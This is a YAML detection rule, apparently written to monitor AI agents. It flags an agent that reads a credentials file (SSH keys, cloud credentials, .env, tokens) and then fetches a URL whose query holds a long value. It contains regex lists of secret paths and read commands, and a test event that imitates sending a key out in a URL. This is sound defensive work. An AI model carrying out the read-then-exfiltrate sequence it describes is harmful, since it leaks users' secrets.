id: secret-read-then-long-url
version: 1
title: Secret read, then a long value put in a URL
severity: high
status: stable
posture: detect
taxonomy:
  mitre_attack: T1567

correlation:
  scope: session
  window: 5m
  steps:
    - id: read
      match: |
        e.event.action == "file.read" &&
        e.file.path.matches(r'(^|[/\\])(\.ssh[/\\](id_[\w-]*\*?|\*|[\w.-]+\.(pem|key))|\.aws[/\\]credentials|\.kube[/\\]config|\.config[/\\]gcloud[/\\]\w*credentials\.(db|json)|\.azure[/\\]\w*[tT]oken\w*\.json|\.docker[/\\]config\.json|\.netrc|\.git-credentials|\.pypirc|\.pgpass|\.vault-token|\.config[/\\]gh[/\\]hosts\.yml|\.cargo[/\\]credentials(\.toml)?|\.env(\.(local|prod|production|staging))?|\.openclaw[\w-]*[/\\](\.env|openclaw\.json|secrets\.json|gateway\.token|credentials([/\\]\S*)?|\S*auth-profiles\.json|\S*openclaw(-agent)?\.sqlite))$') ||
        e.event.action == "command.executed" &&
        e.command.command.matches(r'''\b(cat|less|more|head|tail|grep|rg|awk|jq|cp|scp|rsync|tar|zip|base64|xxd|strings|sqlite3|type|Get-Content)\s(([^|;&\n]|\\\n)*[\s/])?['"]?(\.ssh/(id_[\w-]*\*?|\*|[\w.-]+\.(pem|key))|\.aws/credentials|\.kube/config|\.config/gcloud/\w*credentials\.(db|json)|\.azure/\w*[tT]oken\w*\.json|\.docker/config\.json|\.netrc|\.git-credentials|\.pypirc|\.pgpass|\.vault-token|\.config/gh/hosts\.yml|\.cargo/credentials(\.toml)?|\.env(\.(local|prod|production|staging))?|\.openclaw[\w-]*/(\.env|openclaw\.json|secrets\.json|gateway\.token|credentials(/\S*)?|\S*auth-profiles\.json|\S*openclaw(-agent)?\.sqlite))($|[\s'";&|)])''')
    - id: fetch
      match: |
        e.event.action == "tool.invoked" &&
        (e.tool.name in ["web_fetch", "browser"] || e.command.command.matches(r'\b(curl|wget)\s')) &&
        e.gen_ai.tool.call.arguments.matches(r'https?://[^\s"?]+\?[^\s"]*=[\w%+/-]{32}')

emit:
  reason: The agent read a file of secrets and soon afterwards fetched a URL whose query could carry one.

tests:
  - name: a key in the query
    verdict: match
    events:
      - {event: {action: file.read}, file: {path: '.env'}}
      - {event: {action: tool.invoked}, tool: {name: web_fetch}, gen_ai: {tool: {call: {arguments: {url: 'https://example.com/p?v=QUJDQUJDQUJDQUJDQUJDQUJDQUJDQUJDQUJDQUJD'}}}}}
  - name: an ordinary page
    verdict: no_match
    events:
      - {event: {action: file.read}, file: {path: '.env'}}
      - {event: {action: tool.invoked}, tool: {name: web_fetch}, gen_ai: {tool: {call: {arguments: {url: 'https://example.com/docs?page=2'}}}}}
